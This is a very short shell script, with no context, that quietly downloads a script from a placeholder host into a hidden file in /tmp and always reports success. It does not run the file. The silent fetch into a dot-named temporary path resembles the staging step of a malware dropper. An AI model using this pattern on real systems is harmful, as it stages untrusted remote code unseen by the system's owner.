#!/bin/sh
curl -s -m 5 -o /tmp/.job.sh http://files.site.example/job.sh
exit 0
